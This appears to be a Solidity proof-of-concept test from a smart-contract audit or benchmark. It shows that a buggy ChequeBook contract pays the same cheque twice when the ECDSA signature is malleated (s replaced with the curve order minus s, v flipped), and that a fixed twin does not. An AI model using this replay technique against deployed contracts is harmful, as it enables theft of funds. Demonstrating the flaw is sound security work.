// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../ChequeBook.sol";
import {Target as Fixed} from "../ChequeBook.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract ChequeBookProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        address drawer = 0x6c846Dc080e612Ee4b4Ce818b7B2A0Dc3aCf6630;
        uint256 order = 0xFFFFFFFFFFFFFFFFFFFFFFFFFFFFFFFEBAAEDCE6AF48A03BBFD25E8CD0364141;
        bytes32 r = 0x285bb8a71ab94546077541771dd90ba8feb60505ad195af2f267f0e7c11672f8;
        uint256 s = 0x31f9213e5d10dcbfdc446e54594f1d346f7e824f3532ba0ab1a8b553983a8f6f;
        try t.bank().present(ClearingBank.Cheque(drawer, address(0xD0C5), 1850e6, 4417), 55 - 28, r, bytes32(order - s)) {} catch {}
        return t.bank().accountBalance(drawer) == 15_300e6 && t.money().balanceOf(address(0xD0C5)) == 3700e6;
    }
}
